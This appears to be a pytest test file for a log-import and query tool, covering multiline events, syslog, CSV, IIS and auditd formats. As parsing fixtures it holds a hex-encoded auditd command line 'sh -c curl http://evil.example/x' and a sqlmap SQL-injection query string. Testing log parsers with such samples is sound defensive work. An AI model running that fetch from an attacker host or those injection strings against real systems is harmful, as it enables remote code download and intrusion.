"""Events start and end where their writers meant them to."""

import json

import pytest

from support.importing import import_files

FIRST, SECOND = "2024-03-18 09:15:02 ERROR failed", "2024-03-18 09:16:40 INFO done"
SYSLOG = "Mar 18 09:15:02 web01 app[7]: started"


@pytest.mark.parametrize("newline", ["\n", "\r\n"])
@pytest.mark.parametrize(
    "events",
    [
        [f'{FIRST}\nTraceback (most recent call last):\n  File "a.py"\n\nKeyError: 1', SECOND],
        [SECOND, f"{FIRST}\njava.lang.IllegalStateException: the session of this user ended at 2024-03-01 10:00:00"],
        [f"{FIRST}\n\tat a.b(A.java:1)"],
        [f"{SYSLOG}\n\tand went on", "no header, and not indented", SYSLOG],
        ["Report of 2024-03-18 09:15:02", "192.0.2.1", "192.0.2.2"],
        ["cd /srv", "  ls", "exit"],
        ["ls", "touch -d '2019-01-01 00:00:00' x", "whoami", "touch -d '2019-01-02 00:00:00' y"],
        [f"{FIRST}: select *\n\twhere created > '2020-01-01 00:00:00'", SECOND],
        [f"{FIRST}\nLast-Modified: Tue, 01 Jan 2019 00:00:00 GMT\ndenied", SECOND],
        [f"Info [main] {FIRST}\njava.io.IOException\n\tat a.b(A.java:1)", f"Info [main] {SECOND}"],
        ["Name: a", "Start: 2024-03-18 09:15:02", "Name: b", "Start: 2024-03-18 09:16:40"],
        [f"  {FIRST}", f"  {SECOND}"],
    ],
)  # fmt: skip
def test_a_line_joins_the_event_above_only_if_it_starts_none(programs, events, newline):
    events = [event.replace("\n", newline) for event in events]
    result = import_files(programs, {"a.log": newline.join(events) + newline})
    assert result.column("raw") == events
    is_joined = any(newline in event for event in events)
    assert ("lines_joined" in result.codes("assumptions")) == is_joined


def test_pasted_text_with_no_break_spaces_gets_a_warning(programs):
    result = import_files(programs, {"a.log": f"<13>{SYSLOG}".replace(" ", "\u00a0")})
    assert "no-break spaces" in result.summary


@pytest.mark.parametrize("ending", ["\r", ",\r\n"])
def test_event_viewers_message_survives_saving(programs, ending):
    rows = [
        "Level,Date and Time,Source,Event ID,Task Category",
        'Error,3/18/2024 9:15:02 AM,a,1,None,"b\r\nc"',
    ]
    result = import_files(programs, {"a.csv": "".join(row + ending for row in rows)})
    assert result.query("SELECT field(raw, 'Message') FROM events") == [["b\r\nc"]]


def test_a_long_run_of_lines_is_no_event(programs):
    result = import_files(programs, {"a.log": f"{SECOND}\n{FIRST}\n" + "x\n" * 1500 + SECOND})
    assert len(result.events) == 1503


@pytest.mark.parametrize("between", ["", "\n"])
def test_syslog_may_count_its_octets(programs, between):
    messages = [f"<165>1 2024-03-18T09:15:0{n}Z h{n} app - - - user=u{n}\nmore" for n in (1, 2)]
    result = import_files(programs, {"a.log": between.join(f"{len(it)} {it}" for it in messages)})
    rows = result.query("SELECT sourcetype, host, field(raw, 'user') FROM events ORDER BY row_id")
    assert rows == [["syslog", "h1", "u1"], ["syslog", "h2", "u2"]]


def test_a_quote_in_a_request_does_not_cost_its_row_the_fields(programs):
    text = (
        "#Fields: date time cs-uri-query c-ip cs(User-Agent)\n"
        '2024-03-18 09:15:02 id=1"+or+1=1 192.0.2.1 sqlmap\n'
        '2024-03-18 09:15:03 q="x 192.0.2.2 ua"\n'
        '2024-03-18 09:15:04 - 192.0.2.3 "a quoted agent"\n'
    )
    result = import_files(programs, {"a.log": text})
    rows = result.query("SELECT field(raw, 'c-ip') FROM events ORDER BY row_id")
    assert (rows, result.codes()) == ([["192.0.2.1"], ["192.0.2.2"], ["192.0.2.3"]], [])


def test_an_envelope_lends_its_host_to_its_own_events_alone(programs):
    event = {"time": "2024-03-18T09:15:02Z"}
    envelopes = [{"hostname": "web01", "events": [event]}, {"events": [event]}]
    result = import_files(programs, {"a.json": "\n".join(map(json.dumps, envelopes))})
    assert result.column("host") == ["web01", "unknown"]


def test_a_row_that_does_not_fit_its_columns_is_kept(programs):
    table = {"columns": ["time", "n"], "values": [["2024-03-18T09:15:02Z", 1], ["short"]]}
    result = import_files(programs, {"a.json": json.dumps(table)})
    assert result.column("raw") == ['{"time":"2024-03-18T09:15:02Z","n":1}', '["short"]']
    assert "malformed" in result.codes()


@pytest.mark.parametrize("is_indexed", [False, True])
def test_auditds_hex_is_decoded_and_searched(programs, is_indexed):
    title = b"sh\0-c\0curl http://evil.example/x".hex().upper()
    text = (
        f"type=PROCTITLE msg=audit(1710753302.123:77): proctitle={title}\n"
        'type=PROCTITLE msg=audit(1710753302.123:78): proctitle="bash"\n'
        "type=SYSCALL msg=audit(1710753302.123:79): a0=6576696C\n"
    )
    result = import_files(programs, {"audit.log": text})
    if is_indexed:
        programs.data("--output-root", result.root, "index")
    rows = result.query(
        "SELECT field(raw, 'proctitle'), field(raw, 'a0') FROM events ORDER BY row_id"
    )
    assert rows == [["sh -c curl http://evil.example/x", None], ["bash", None], [None, "6576696C"]]
    # Release 0.1.0 taught this way to read it.
    expression = "decode_hex(field(raw, 'proctitle'))"
    statement = f"SELECT {expression} FROM events WHERE {expression} LIKE '%evil%'"
    reply = programs.data("--output-root", result.root, "query", "--statement", statement)
    assert reply["rows"] == [["sh\0-c\0curl http://evil.example/x"]]
    assert reply["columns"][0]["name"] == expression
    for condition in ("has_text(raw, 'EVIL')", "field(raw, 'proctitle') LIKE '%evil.example%'"):
        assert result.query(f"SELECT event_address FROM events WHERE {condition}") == [
            ["audit.log:1"]
        ]
